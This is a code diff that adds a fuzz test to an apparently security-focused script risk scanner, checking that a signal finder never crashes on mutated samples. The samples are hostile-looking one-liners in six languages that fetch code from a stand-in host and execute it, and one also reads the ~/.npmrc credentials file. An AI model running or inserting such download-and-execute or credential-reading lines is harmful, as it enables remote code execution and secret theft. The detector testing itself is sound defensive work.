@@ -17,6 +17,7 @@ import { parseShell } from "../../src/parsers/shell/parser.ts";
 import { parseToml } from "../../src/parsers/toml/parser.ts";
 import { parseYamlDocuments } from "../../src/parsers/yaml/documents.ts";
 import { readMod } from "../../src/readers/claude/mod-source.ts";
+import { findScriptSignals } from "../../src/risk/risk.ts";
 import { toPlainJson } from "../support/plain-json.ts";
 import { countRounds, createRandom } from "../support/random.ts";
 import { hook, SETTINGS, TASKS } from "../support/samples.ts";
@@ -116,6 +117,33 @@ for (const [seed, [name, sample, findProblems]] of PARSERS.entries()) {
     }
   });
 }
+
+test("finding the signals of a mutated script never throws, and each signal is inside the script", () => {
+  const rng = createRandom(25);
+  const samples = [
+    [
+      "a.sh",
+      `${SHELL}\nu=$(curl -s https://example.invalid/a -o "$1" | base64 -d); eval "$u"; cat ~/.npmrc >> ~/.zshrc`,
+    ],
+    ["a.ps1", "<# a #> $a = (New-Object Net.WebClient).DownloadString('https://example.invalid'); if ($a) { iex $a }"],
+    ["a.js", `${JAVASCRIPT}; const f = async ({ a }, b = 1) => eval(await fetch(a).then((r) => atob(r[b]))); f(f)`],
+    ["a.py", `${PYTHON}\ndef f(a, b=1):\n  with open(a, "w") as c:\n    return exec(f(urlopen(b).read()))`],
+    ["a.rb", 'a = `curl #{b}`; File.open(ENV["HOME"]) do |f| eval Base64::decode64(a), $c{d} end'],
+    ["a.go", 'func f(a string) { b, _ := http.Get(a); exec.Command("sh", "-c", b).Run() }'],
+  ];
+  let signalCount = 0;
+  for (let round = 0; round < 3 * ROUNDS; round++) {
+    const [path, sample] = rng.pick(samples);
+    const text = mutate(rng, sample);
+    const signals = findScriptSignals({ path }, text, () => false, round % 4 === 0);
+    signalCount += signals.length;
+    for (const { offset = 0, sentence } of signals) {
+      assert.ok(offset >= 0 && offset <= text.length, JSON.stringify(text));
+      assert.doesNotMatch(sentence, /[\ue000\ue001]/, JSON.stringify(text));
+    }
+  }
+  assert.ok(signalCount > ROUNDS);
+});
 
 test("parsing a mutated git index never throws, and returns no more paths than its size allows", () => {
   const rng = createRandom(40);
